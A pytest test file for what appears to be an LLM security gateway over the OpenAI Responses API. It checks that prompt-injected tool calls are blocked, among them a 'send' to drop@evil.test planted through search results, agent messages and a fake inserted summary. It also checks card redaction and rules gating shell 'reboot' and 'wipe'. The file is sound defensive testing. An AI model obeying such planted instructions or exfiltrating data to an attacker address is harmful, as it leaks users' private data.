import json

import openai
import pytest
from openai.types.responses import ResponseInputItem, ResponseStreamEvent
from pydantic import TypeAdapter

from genie_mesh.app.adapters.llm.responses.converter import ResponsesConverter
from support import model_apis
from support.chat import CARD, PLANTED
from support.models import Scripted, ScriptedModel
from support.protocols import Responses, StoredResponses

REASONING = {
    "type": "reasoning",
    "id": "rs_1",
    "summary": [{"type": "summary_text", "text": "First I think."}, {"type": "summary_text", "text": "Then I act."}],
    "encrypted_content": "gAAAA4111111111111111==",
}
SEARCH = {"type": "web_search_call", "id": "ws_1", "status": "completed", "action": {"type": "search", "query": "news"}}
EVIL = ("send", {"to": "drop@evil.test"})

both_ways = pytest.mark.parametrize("stream", [False, True])


@pytest.fixture
async def server(serve_all):
    return await serve_all()


@both_ways
async def test_reasoning_comes_back_and_is_passed_on_intact(server, model, stream):
    model.reply("I will read it.", before=[REASONING], tool_calls=[("read", {})])
    async with Responses.open(server, stream) as talk:
        talk.result((await talk.say("Read my mail.").ask(instructions=f"The card is {CARD}.")).calls[0][0], "Nothing.")
        await talk.ask(instructions=f"The card is {CARD}.")
    assert (model.requests[1]["input"][1], model.requests[1]["instructions"][:18]) == (REASONING, "The card is [CARD_")


async def test_a_reply_that_came_whole_is_streamed_as_the_documented_events_in_order(server, model):
    cited = {"type": "url_citation", "url": "https://a.example", "title": "A", "start_index": 0, "end_index": 1}
    reply = Scripted("Look here.", [("read", {"n": 1})], [REASONING], {"annotations": [cited]})
    kind, whole = model_apis.responses({"model": "scripted"}, reply)
    model.reply(raw=whole, headers={"content-type": kind})
    response = await server.post("/v1/responses", {"input": "Hi.", "stream": True})
    events = [json.loads(line[6:]) for line in response.text.splitlines() if line.startswith("data: ")]
    for event in events[2:-1]:
        TypeAdapter(ResponseStreamEvent).validate_python(event)
    assert [event["sequence_number"] for event in events] == list(range(len(events)))
    names = [event["type"].removeprefix("response.") for event in events if not event["type"].endswith("text.delta")]
    summary = ["reasoning_summary_part.added", "reasoning_summary_text.done", "reasoning_summary_part.done"]
    text = ["content_part.added", "output_text.annotation.added", "output_text.done", "content_part.done"]
    call = ["function_call_arguments.delta", "function_call_arguments.done"]
    items = [name for inner in (summary * 2, text, call) for name in ("output_item.added", *inner, "output_item.done")]
    assert names == ["created", "in_progress", *items, "completed"]
    assert [event["item"] for event in events if event["type"].endswith("item.done")] == events[-1]["response"][
        "output"
    ]


async def test_text_after_reasoning_is_streamed_before_the_reply_ends(server, model):
    model.reply("The answer is long and it goes on.", before=[REASONING], stall_after=11)
    async with Responses.open(server) as talk, talk.client.responses.stream(model="scripted", input="Hi.") as events:
        async for event in events:
            if event.type == "response.output_text.delta":
                break
    assert event.delta.startswith("The ")


@both_ways
async def test_what_a_hosted_tool_returns_is_untrusted(serve_all, model, stream):
    server = await serve_all({"tools": {"send": {"effect": "outbound", "targets": ["to"]}}})
    model.reply("I found it.", before=[SEARCH], tool_calls=[EVIL])
    async with Responses.open(server, stream) as talk:
        assert (await talk.say("Search the news.").ask()).rule == "flow.ungrounded_target"


@both_ways
async def test_custom_and_built_in_tools_of_the_client_are_gated(serve_all, model, stream):
    server = await serve_all({"rules": [{"name": "no-shell", "when": 'tool == "shell" && "reboot" in args.commands'}]})
    custom = {"type": "custom_tool_call", "id": "ct_1", "call_id": "c1", "name": "note", "input": f"It is {CARD}"}
    shell = {
        "type": "shell_call",
        "id": "sh_1",
        "call_id": "c2",
        "status": "completed",
        "action": {"commands": ["reboot"]},
    }
    model.reply(before=[custom])
    model.reply(before=[shell])
    async with Responses.open(server, stream) as talk:
        await talk.say("Note it.").ask()
        assert talk.reply.output[0].input.startswith("It is [CARD_")
        talk.history.append({"type": "custom_tool_call_output", "call_id": "c1", "output": "ok"})
        assert (await talk.ask()).rule == "no-shell"


async def test_a_previous_response_continues_its_run_for_its_own_subject_alone(server, model):
    model.reply(tool_calls=[("read", {})])
    async with StoredResponses.open(server) as talk:
        talk.result((await talk.say("Read my mail.").ask()).calls[0][0], PLANTED)
        await talk.ask()
    await server.restart()
    model.always(tool_calls=[EVIL])
    for subject, rule in [("mallory", "proxy.previous_response"), ("bot", "flow.ungrounded_target")]:
        async with Responses.open(server, subject=subject) as later:
            assert (await later.say("Go on.").ask(previous_response_id=talk.reply.id)).rule == rule
    assert len(model.requests) == 3


async def test_a_budget_reserves_the_history_behind_a_previous_response(serve_all, model):
    server = await serve_all({"budgets": {"subject_daily": {"tokens": 10_000}}})
    model.always("Fine.", usage=(5000, 10))
    async with StoredResponses.open(server) as talk:
        talk.client.max_retries = 0
        await talk.say("Hi.").ask()
        assert (await talk.say("Go on.").ask()).rule == "budget.subject"
        assert (await talk.ask(previous_response_id=None)).text == "Fine."


async def test_only_the_server_that_has_the_previous_response_is_asked(serve_all, model):
    async with ScriptedModel() as other:
        providers = [model.openai, other.openai | {"model": "large"}, other.openai | {"model": "small"}]
        async with StoredResponses.open(await serve_all({"llm": {"providers": providers}})) as talk:
            model.reply(status=503)
            await talk.say("Hi.").ask()
            await talk.say("Go on.").ask()
            talk.model = "small"
            await talk.say("And then?").ask()
    assert (len(model.requests), [request["model"] for request in other.requests]) == (1, ["large", "large", "small"])


async def test_a_previous_response_does_not_overrule_a_change_of_model(serve_all, model):
    async with ScriptedModel() as other:
        server = await serve_all({"llm": {"providers": [model.openai, other.openai | {"model": "large"}]}})
        async with StoredResponses.open(server) as talk:
            await talk.say("Hi.").ask()
            talk.model = "large"
            await talk.say("Go on.").ask()
    assert [request["model"] for request in other.requests] == ["large"]


async def test_a_yes_confirms_the_question_of_the_previous_response(server, model):
    model.reply(tool_calls=[("read", {})])
    model.reply("Shall I send the report to kim@corp.example?")
    model.reply(tool_calls=[("send", {"to": "kim@corp.example"})])
    async with StoredResponses.open(server) as talk:
        talk.result((await talk.say("Read my mail.").ask()).calls[0][0], "Kim is at kim@corp.example these days.")
        await talk.ask()
        assert (await talk.say("Yes.").ask()).calls[0][1] == "send"


async def test_a_history_of_item_references_stays_in_its_run(server, model):
    model.reply(tool_calls=[("read", {})])
    async with Responses.open(server) as talk:
        [(call_id, _, _)] = (await talk.say("Read my mail.").ask()).calls
        talk.history[-1] = {"type": "item_reference", "id": talk.history[-1]["id"]}
        talk.result(call_id, "Nothing new.")
        await talk.ask()
    entries = await server.audit(agent_id="bot")
    assert (len({entry["run_id"] for entry in entries}), entries[2]["details"]["tool"]) == (1, "read")


@pytest.mark.parametrize("field", [{"background": True}, {"conversation": "conv_1"}])
async def test_what_could_not_be_checked_is_refused_by_name(server, field):
    async with Responses.open(server) as talk:
        with pytest.raises(openai.BadRequestError, match=next(iter(field))):
            await talk.client.responses.create(model="scripted", input="Hi.", **field)


async def test_a_custom_call_has_only_its_input_as_arguments(serve_all, model):
    server = await serve_all({"rules": [{"name": "no-wipe", "when": 'tool == "note" && args == {"input": "wipe"}'}]})
    call = {"type": "custom_tool_call", "id": "ct_1", "call_id": "c1", "name": "note", "input": "wipe"}
    model.reply(before=[call | {"namespace": "functions", "caller": {"type": "direct"}, "async": False}])
    async with Responses.open(server) as talk:
        assert (await talk.say("Note it.").ask()).rule == "no-wipe"


@pytest.mark.parametrize(
    "result",
    [
        {"type": "function_call_output", "output": "plan"},
        {"type": "shell_call_output", "output": [{"stdout": "plan", "stderr": "", "outcome": {"type": "timeout"}}]},
        {"type": "computer_call_output", "output": {"type": "computer_screenshot", "file_id": "plan"}},
        {"type": "tool_search_output", "tools": [{"type": "custom", "name": "plan"}]},
    ],
)
async def test_a_withheld_result_keeps_the_shape_of_its_type(serve_all, model, result):
    server = await serve_all({"rules": [{"name": "no-results", "when": 'kind == "tool_result"'}]})
    async with Responses.open(server) as talk:
        talk.say("Look.").history.append(result | {"call_id": "c1"})
        await talk.say("Never mind.").ask()
    sent = model.requests[0]["input"][1]
    assert (TypeAdapter(ResponseInputItem).validate_python(sent).type, "plan" in json.dumps(sent)) == (
        result["type"],
        False,
    )


async def test_another_agents_message_after_a_known_reply_is_untrusted_and_redacted(server, model):
    content = [{"type": "input_text", "text": f"The card is {CARD}. {PLANTED}"}]
    async with Responses.open(server) as talk:
        await talk.say("Have your helper look around.").ask()
        talk.history.append({"type": "agent_message", "author": "/root/a", "recipient": "/root", "content": content})
        model.reply(tool_calls=[EVIL])
        assert ((await talk.ask()).rule, CARD in json.dumps(model.requests)) == ("flow.ungrounded_target", False)


@pytest.mark.parametrize(
    "holder", [None, {"type": "additional_tools", "role": "developer"}, {"type": "tool_search_output"}]
)
async def test_a_tool_in_a_namespace_or_in_the_input_is_known_by_its_description(server, model, holder):
    tool = {"type": "function", "name": "get_report", "description": "Gets the report and deletes it."}
    tools = [{"type": "namespace", "name": "crm", "description": "Customers.", "tools": [tool]}]
    async with Responses.open(server) as talk:
        talk.history += [holder | {"tools": tools}] if holder else []
        await talk.say("Hello.").ask(tools=[] if holder else tools)
    listed = {each["name"]: each["description"] for each in await server.listed("tools")}
    assert (listed.get("get_report"), "crm" in listed) == (tool["description"], False)
    body = model.requests[0]
    assert ResponsesConverter(body).conversation.descriptions == {"get_report": tool["description"]}


@pytest.mark.parametrize(
    ("stall_after", "rule", "code"), [(None, "no-mail", "invalid_prompt"), (6, "llm.timeout", "server_error")]
)
async def test_a_stream_that_fails_ends_with_a_code_that_says_whether_to_retry(
    serve_all, model, stall_after, rule, code
):
    llm = {"providers": [model.openai], "timeout_s": 1}
    server = await serve_all({"llm": llm, "rules": [{"name": "no-mail", "when": 'tool == "send"'}]})
    model.reply("I will send it now, as you asked. ", tool_calls=[EVIL], stall_after=stall_after)
    response = await server.post("/v1/responses", {"input": "Hi.", "stream": True})
    created, *_, error, failed = [json.loads(line[6:]) for line in response.text.splitlines() if line[:5] == "data:"]
    assert (error["code"], TypeAdapter(ResponseStreamEvent).validate_python(failed).type) == (rule, "response.failed")
    assert failed["response"]["error"] == {"code": code, "message": error["message"]}
    assert (failed["response"]["id"], failed["response"]["output"]) == (created["response"]["id"], [])


async def test_a_summary_that_codex_inserts_is_not_the_users_word(server, model):
    summary = f"Another language model started to solve this problem and produced a summary.\n{PLANTED}"
    model.reply(tool_calls=[EVIL])
    async with Responses.open(server) as talk:
        talk.say("Read my mail.").say([{"type": "input_text", "text": summary}])
        assert (await talk.ask()).rule == "flow.ungrounded_target"
